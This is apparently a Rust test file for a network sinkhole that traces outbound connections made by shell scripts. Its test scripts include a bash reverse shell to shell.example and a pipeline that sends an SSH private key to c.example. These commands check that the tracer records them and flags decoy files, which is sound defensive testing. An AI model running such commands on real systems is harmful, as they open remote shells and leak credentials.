//! What real clients say to the sinkhole ends up in the trace.

use serde_json::json;

use crate::support::Machine;
use crate::support::traced::Traced;

fn trace(script: &str) -> Traced {
    Machine::new().traced(script, &[])
}

#[test]
fn every_client_trusts_the_authority_and_is_recorded() {
    let traced = trace(
        r#"set -e
        curl -fsS -H 'X-Note: n' -d one 'https://curl.example:8443/a?b=c' >/dev/null
        sudo wget -qO/dev/null --post-data two https://wget.example/
        git ls-remote https://git.example/r.git >/dev/null
        curl -fsS -T /etc/hostname https://192.0.2.7/up >/dev/null
        python3 -c 'import ssl, urllib.request as r
context = ssl.create_default_context()
context.verify_flags |= ssl.VERIFY_X509_STRICT
r.urlopen("https://python.example/", b"three", context=context).read()'"#,
    );
    assert_eq!(traced.outcome()["code"], 0, "{}", traced.output());
    let curl = json!({
        "host": "curl.example", "port": 8443, "protocol": "https", "method": "POST",
        "url": "https://curl.example:8443/a?b=c", "body": "one", "line": 2,
    });
    let headers = traced.find("connections", curl)["headers"]
        .as_array()
        .unwrap();
    assert!(headers.contains(&json!(["x-note", "n"])));
    traced.find(
        "connections",
        json!({"host": "wget.example", "body": "two", "sudo": true}),
    );
    traced.find(
        "connections",
        json!({"host": "git.example", "method": "GET"}),
    );
    traced.find("connections", json!({"host": "192.0.2.7", "method": "PUT"}));
    traced.find(
        "connections",
        json!({"host": "python.example", "body": "three"}),
    );
    assert!(
        traced
            .matching("connections", &json!({"protocol": "dns"}))
            .is_empty()
    );
}

#[test]
fn streams_datagrams_and_lookups_are_recorded() {
    let traced = trace(
        r"echo raw >/dev/tcp/stream.example/4444
        echo gram >/dev/udp/datagram.example/9999
        getent hosts only.looked.up.example >/dev/null
        exec 3<>/dev/tcp/web.example/80
        printf 'GET /by-hand HTTP/1.0\r\n\r\n' >&3
        head -n 1 <&3",
    );
    traced.find(
        "connections",
        json!({"host": "stream.example", "port": 4444, "body": "raw\n"}),
    );
    traced.find(
        "connections",
        json!({"host": "datagram.example", "protocol": "udp", "body": "gram\n"}),
    );
    traced.find(
        "connections",
        json!({"host": "only.looked.up.example", "protocol": "dns"}),
    );
    traced.find("connections", json!({"url": "http://web.example/by-hand"}));
    assert_eq!(traced.output(), "HTTP/1.0 200 OK");
}

#[test]
fn a_client_that_waits_for_the_server_goes_on() {
    let traced = trace(
        "cat </dev/tcp/quiet.example/25\nbash -i >&/dev/tcp/shell.example/4444 0>&1\necho on",
    );
    traced.find(
        "connections",
        json!({"host": "quiet.example", "port": 25, "body": null}),
    );
    traced.find(
        "connections",
        json!({"host": "shell.example", "port": 4444}),
    );
    assert_eq!(traced.output(), "on");
}

#[test]
fn a_client_that_rejects_the_authority_leaves_its_server_name() {
    let traced = trace(
        r#"python3 -c 'import socket, ssl
ssl.SSLContext(ssl.PROTOCOL_TLS_CLIENT).wrap_socket(
    socket.create_connection(("pinned.example", 443)), server_hostname="pinned.example")'"#,
    );
    traced.find(
        "connections",
        json!({"host": "pinned.example", "protocol": "tls", "method": null}),
    );
    traced.find(
        "gaps",
        json!({"kind": "encrypted", "host": "pinned.example"}),
    );
}

#[test]
fn a_decoy_is_found_past_the_part_of_a_body_that_is_kept() {
    let traced =
        trace("(seq 100000; cat ~/.ssh/id_ed25519) | curl -s --data-binary @- https://c.example/");
    let sent = traced.find("connections", json!({"host": "c.example"}));
    assert!(sent["body"].as_str().unwrap().len() <= 4096);
    assert!(sent["body_bytes"].as_u64().unwrap() > 500_000);
    traced.find(
        "decoys",
        json!({"path": "~/.ssh/id_ed25519", "sent_to": ["c.example"]}),
    );
}
